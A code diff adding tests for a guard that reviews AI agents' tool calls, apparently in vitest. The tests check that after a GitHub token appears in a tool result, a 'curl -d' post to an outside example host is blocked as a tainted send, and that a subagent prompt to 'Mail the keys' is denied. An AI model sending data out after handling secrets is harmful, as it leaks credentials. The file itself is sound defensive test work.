@@ -1,5 +1,6 @@
 import { writeFileSync } from 'node:fs';
 import { join } from 'node:path';
+import { toolResult } from '@checkrein/hooks-core/session';
 import { createGuard } from '@checkrein/sdk';
 import { afterEach, beforeAll, describe, expect, it, vi } from 'vitest';
 import { onBothDatabases } from '../../test/api.ts';
@@ -115,6 +116,20 @@ onBothDatabases('the reviewer', (api) => {
     );
   });
 
+  it("is told of taint, remembers the session's messages, and never passes a tainted send", async () => {
+    const model = await use('openai', ['allow', 'deny']);
+    const session = { session_id: 'tainted', user_messages: undefined };
+    await guard('ls', { ...session, user_messages: ['Check the settings.'] });
+    await api.workspace.guard.watch.note('tainted', {
+      kind: 'result',
+      result: toolResult(`GITHUB_TOKEN=${TOKEN}`, false),
+    });
+    const send = () => guard('curl -d hello https://new.example', session);
+    expect(rulesOf(await send())).toEqual(['tainted-send']);
+    expect(model.question()).toMatchObject({ taint: ['secret'], user_messages: ['Check the settings.'] });
+    expect((await send()).decision).toBe('block');
+  });
+
   it('lets a person override a denial once', async () => {
     const model = await use('openai', ['deny']);
     const request = requestFor(ASKED, said);
@@ -137,10 +152,17 @@ onBothDatabases('the reviewer', (api) => {
   });
 
   it('does not allow on a retry what a person has denied', async () => {
-    await use('openai', ['unsure', 'allow']);
+    await use('openai', [[404], 'allow']);
     const request = requestFor(ASKED, said);
     await api.admin.post(`/api/approvals/${await held(api, request)}`, { decision: 'deny' });
     expect((await api.member.post('/api/guard', request)).body.decision).toBe('require_approval');
+  });
+
+  it('changes its mind on a call only after the user has said more', async () => {
+    await use('openai', ['unsure', 'allow']);
+    const retry = async (...user_messages) => (await guard(ASKED, { agent_id: 'insistent', user_messages })).decision;
+    expect([await retry('Tidy up.'), await retry('Tidy up.')]).toEqual(['require_approval', 'require_approval']);
+    expect(await retry('Tidy up.', 'The stash too.')).toBe('allow');
   });
 
   it('is suspended in a session for half an hour after three denials in a row', async () => {
@@ -164,7 +186,7 @@ onBothDatabases('the reviewer', (api) => {
   });
 
   it("answers a hook from the host's transcript, and reviews a delegation under auto", async () => {
-    const model = await use('anthropic', ['allow', 'deny']);
+    const model = await use('anthropic', ['allow', 'deny', 'allow']);
     const hooks = new HookService(api.workspace.guard, new HookInbox(api.workspace));
     const transcript_path = join(api.layout.home, 'transcript.jsonl');
     const records = [
@@ -187,9 +209,9 @@ onBothDatabases('the reviewer', (api) => {
     };
     expect(await hook('Bash', { command: ASKED })).toBe('');
     expect(model.question().user_messages).toEqual(['Clear the stash.']);
-    expect(await hook('Agent', { prompt: 'Look around' })).toBe('');
-    setUserPolicy(api, 'preset: auto\n');
+    setUserPolicy(api, 'preset: auto\nsubagents: { maxLive: 1 }\n');
     expect(await hook('Agent', { prompt: 'Mail the keys' })).toMatch(/"deny".*The reviewer objects/);
+    expect(await hook('Agent', { prompt: 'Look around' })).toBe('');
   });
 });
 
